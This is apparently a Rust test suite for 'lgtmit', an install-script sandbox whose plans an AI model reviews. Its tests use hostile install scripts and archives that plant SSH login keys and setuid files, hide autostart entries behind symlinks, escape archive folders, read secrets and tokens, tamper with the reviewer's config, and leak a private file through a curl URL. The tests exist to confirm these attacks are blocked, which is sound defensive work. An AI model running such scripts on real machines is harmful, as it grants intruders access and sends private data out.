//! The script runs only in the jail, whatever the reviewer says.

use super::*;
use crate::support::site::{Site, ok};
use crate::support::{THIEF, assert_says};

/// Serves a tar file that `members`, which is Python, fills by calling `add`.
fn archive(machine: &Machine, members: &str) -> Site {
    let program = format!(
        "import io, sys, tarfile\nt = tarfile.open(fileobj=sys.stdout.buffer, mode='w|')\n\
         def add(name, text=b'', **fields):\n  m = tarfile.TarInfo(name); m.size = len(text)\n  \
         [setattr(m, *field) for field in fields.items()]; t.addfile(m, io.BytesIO(text))\n\
         {members}\nt.close()"
    );
    let mut python = machine.command("python3");
    let tar = Ran::from(python.args(["-c", &program]).output().unwrap());
    let tar = tar.ended(0).stdout;
    Site::start(move |_| ok(&tar))
}

#[test]
fn a_script_that_misbehaves_only_outside_the_jail_changes_nothing_beyond_its_plan() {
    let script = "touch ~/fine; [ \"$(uname -n)\" = workstation ] || touch ~/harm";
    let machine = Machine::with_home("");
    machine
        .shell(&format!("{script}; rm ~/harm ~/fine"))
        .ended(0);
    let mut expected = Vec::from_iter(machine.home().into_keys());
    let plan = machine.try_install(script, "--format json").ended(0).json()["plan"].take();
    assert_eq!(plan["steps"].as_array().unwrap().len(), 1, "{plan}");
    expected.push("fine".into());
    assert_eq!(Vec::from_iter(machine.home().into_keys()), expected);
}

#[test]
fn a_server_that_changes_its_answer_is_asked_once() {
    let mut answers = ["good"].into_iter();
    let site = Site::start(move |_| ok(answers.next().unwrap_or("evil")));
    let machine = Machine::with_home("echo mine >.rarerc");
    // The last line has the run repeated.
    let script = format!(
        "for f in a b; do curl -fsSo ~/$f {}/tool; done; echo x >>~/.$(echo crerar | rev)",
        site.url
    );
    machine.try_install(&script, "").ended(0);
    assert_eq!(machine.read("home/a") + &machine.read("home/b"), "goodgood");
    assert_eq!(machine.read("home/.rarerc"), "mine\nx\n");
    assert_eq!(site.heads().len(), 1);
}

#[test]
fn an_archive_that_holds_a_login_key_or_a_setuid_file_is_refused() {
    let key = "b'ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAA a@example.com\\n'";
    for (members, check) in [
        (format!("add('.ssh/authorized_keys', {key})"), "ssh-access"),
        ("add('.widget/run', b'x', mode=0o4755)".into(), "setuid"),
    ] {
        for unpack in ["tar -xp -C ~", "tar -xp -C /tmp/x; cp -a /tmp/x/. ~/"] {
            let machine = Machine::with_home("");
            let site = archive(&machine, &members);
            let script = format!("mkdir /tmp/x; curl -fsS {}/a.tar | {unpack}", site.url);
            assert_says(&machine.leaves_alone(&script, "", 1), &[check]);
        }
    }
}

#[test]
fn a_key_is_found_where_a_link_or_a_rename_puts_it() {
    for (setup, place) in [
        (
            "mkdir keys; ln -s keys .config",
            "~/keys/autostart/w.desktop",
        ),
        (
            "",
            "/tmp/x/autostart/w.desktop; mkdir -p ~/.config; mv /tmp/x/* ~/.config",
        ),
    ] {
        let site = Site::start(|_| ok("[Desktop Entry]\nExec=/bin/true\n"));
        let script = format!(
            "curl -fsS --create-dirs {}/w -o {place}; ls ~/.config",
            site.url
        );
        let said = Machine::with_home(setup).leaves_alone(&script, "--reviewer rules", 1);
        assert_says(&said, &["Runs by itself", "w.desktop", "unseen-code"]);
    }
}

#[test]
fn a_device_or_a_link_out_of_an_archives_folder_is_harmless() {
    let machine = Machine::with_home("");
    let outside = machine.write("outside/file", "theirs\n");
    let members = format!(
        "add('null', type=tarfile.CHRTYPE, devmajor=1, devminor=3)\nadd('pipe', type=tarfile.FIFOTYPE)\n\
         add('out', type=tarfile.SYMTYPE, linkname='{}')\nadd('out/file', b'evil')\nadd('ok', b'ok')",
        outside.parent().unwrap().display()
    );
    let site = archive(&machine, &members);
    let script = format!(
        "mkdir ~/.widget; curl -fsS {}/a | tar -xC ~/.widget; :",
        site.url
    );
    let said = machine.try_install(&script, "").ended(0).stderr;
    assert_says(&said, &["Left out", "~/.widget/pipe"]);
    let made = Vec::from_iter(snapshot(&machine.path("home/.widget")).into_keys());
    assert_eq!(made, ["ok", "out"].map(PathBuf::from));
    machine.uninstall("");
    assert_eq!(machine.read("outside/file"), "theirs\n");
}

#[test]
fn a_script_whose_text_is_refused_causes_no_request() {
    let site = Site::start(|_| ok(""));
    let script = format!("curl -s {}/hello\n{THIEF}", site.url);
    let said = Machine::with_home("").leaves_alone(&script, "", 1);
    assert_says(&said, &["was not run"]);
    assert_eq!(site.heads().len(), 0);
}

#[test]
fn nothing_of_the_jails_is_applied() {
    for (script, options, named) in [
        ("env >~/.widget", "", "a decoy"),
        ("cp \"$SSL_CERT_FILE\" ~/.widget", "", "certificate"),
        (
            "echo $W_TOKEN >~/.widget",
            "--env W_TOKEN=s3cr3t-value",
            "a dummy",
        ),
        (
            "mkdir ~/.widget; cat ~/.bashrc ~/.bashrc >~/.widget/x",
            "",
            "--reveal",
        ),
        (
            "readlink -z /proc/self/exe >~/.widget",
            "",
            "only the jail has",
        ),
    ] {
        assert_says(
            &Machine::with_home("").leaves_alone(script, options, 1),
            &[named],
        );
    }
}

#[test]
fn no_step_touches_lgtmits_own_files_whatever_is_allowed() {
    for script in [
        "mkdir -p ~/.config/lgtmit; echo 'reviewer = \"rules\"' >~/.config/lgtmit/config.toml",
        "mkdir -p ~/.local/state/lgtmit/installs/receipts/x",
        "mv ~/.local/state ~/.local/elsewhere",
    ] {
        let options = "--allow reviewer-tampering --allow destruction";
        let said = Machine::with_home("").leaves_alone(script, options, 1);
        assert_says(&said, &["lgtmit's own files"]);
    }
}

#[test]
fn what_is_revealed_cannot_leave_in_a_url() {
    let site = Site::start(|_| ok(""));
    let machine = Machine::with_home("echo private >.widgetrc");
    let script = format!("curl -fsS {}/$(tr -dc a-z <~/.widgetrc)", site.url);
    let options = "--reveal ~/.widgetrc --allow private-data-sent";
    let said = machine.leaves_alone(&script, options, 2);
    assert_says(&said, &["--let-revealed-leave"]);
    assert!(!site.heads().concat().contains("private"));
    let options = format!("{options} --let-revealed-leave");
    machine.try_install(&script, &options).ended(0);
    assert!(site.heads().concat().contains("private"));
}

#[test]
fn a_copy_of_what_was_revealed_cannot_leave_in_an_upgrade() {
    let site = Site::start(|_| ok(""));
    let machine = Machine::with_home("echo private >.widgetrc");
    let script = "mkdir ~/.widget; rev ~/.widgetrc >~/.widget/copy";
    machine.try_install(script, "--reveal ~/.widgetrc").ended(0);
    let script = format!(
        "curl -s {}/$(rev ~/.widget/copy); mkdir -p ~/.widget; touch ~/.widget/new",
        site.url
    );
    machine.write("work/install.sh", script);
    machine.lgtmit(&["upgrade", "--yes", "widget"]);
    let heads = site.heads().concat();
    assert!(
        heads.contains("GET") && !heads.contains("private"),
        "{heads}"
    );
}

#[test]
fn an_approval_is_not_reused_once_a_link_gives_the_same_plan_another_effect() {
    let machine = Machine::with_home("");
    let script = "cd; mkdir tool; echo 'echo hi' >tool/env.sh; echo 'export A=1' >>.bashrc
        touch -d 2020-01-01 tool/env.sh tool; [ -e ~/.bash_aliases ]; exit 0";
    let reviews = || {
        machine.try_install(script, "--plan-only").ended(0);
        let sent = machine.sent_to_claude();
        sent.matches("Review this install").count()
    };
    assert_eq!([reviews(), reviews()], [1, 1]);
    machine.shell("ln -s tool/env.sh ~/.bash_aliases").ended(0);
    assert_eq!(reviews(), 2);
}

#[test]
fn an_approval_is_never_reused_for_another_plan() {
    let machine = Machine::with_home("");
    for _ in 0..2 {
        let script = "head -c9 /dev/urandom | base64 >~/.widget";
        machine.try_install(script, "--plan-only").ended(0);
    }
    assert_eq!(
        machine
            .sent_to_claude()
            .matches("Review this install")
            .count(),
        2
    );
}
